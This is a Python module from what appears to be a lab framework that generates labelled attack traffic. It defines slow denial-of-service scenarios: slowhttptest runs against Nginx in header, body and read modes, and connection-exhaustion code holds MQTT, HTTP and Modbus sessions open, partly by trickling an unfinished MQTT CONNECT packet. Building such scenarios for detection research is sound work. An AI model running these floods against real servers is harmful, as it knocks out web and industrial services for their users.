"""Attacks that hold a server's connections open with next to no traffic."""

import contextlib

from tests.lab.catalogue import attack
from tests.lab.scenarios.floods import gather
from tests.lab.scenarios.plant import SYN
from tests.lab.services import Modbus, Mqtt, Nginx
from tests.lab.services.web import LARGE_PAGE


@attack("slow_dos", (60, 110), ["headers", "body", "read"], takes=4, snap=600)
def slow_http(scene, part):
    web = Nginx(scene, port=scene.pick("port", 80, 80, 8080))
    connections, interval = scene.spread("connections", 100, 900), scene.draw("interval_s", 4, 20)
    if part == "read":
        window = scene.draw("window", 16, 1024)
        options, page = ["-X", "-w", window // 2, "-y", window, "-n", interval, "-z", 32, "-k", 2], LARGE_PAGE
    else:
        options = ["-H" if part == "headers" else "-B", "-i", interval, "-x", scene.draw("bytes", 4, 64), "-s", 8192]
        page = "index.html" if part == "headers" else "upload"
    options += ["-c", connections, "-r", scene.draw("opened_per_s", 15, 300), "-l", scene.seconds]
    (attacker,) = gather(scene, web, 1)
    attacker.run("slowhttptest", *options, "-u", f"http://{web.address}:{web.port}/{page}", timeout=scene.seconds + 90)
    scene.expect_attack(SYN, connections * 0.7)


@attack("slow_dos", (60, 110), ["mqtt", "mqtt_trickle", "http", "modbus"], takes=2, snap=600)
def exhaustion(scene, variant):
    """Connections that say nothing, say CONNECT with the longest keep-alive, or never finish saying it."""
    server = {"http": Nginx, "modbus": Modbus}.get(variant, Mqtt)(scene)
    count, rate = scene.spread("connections", 200, 950), scene.draw("opened_per_s", 15, 300)
    interval = scene.draw("interval_s", 5, 15)

    def occupy():
        with contextlib.ExitStack() as stack:
            held = []
            for _ in zip(range(count), scene.ticks(1 / rate), strict=False):
                held.append(stack.enter_context(server.session(65535) if variant == "mqtt" else server.connect()))
                if variant == "mqtt_trickle":
                    held[-1].sendall(b"\x10\xff\x01")
            for _ in scene.ticks(interval):
                for connection in held if variant == "mqtt_trickle" else ():
                    with contextlib.suppress(OSError):
                        connection.sendall(b"\0")

    scene.spawn(*gather(scene, server, 1), occupy)
    scene.pause(scene.seconds)
    scene.expect_attack(SYN, count * 0.7)
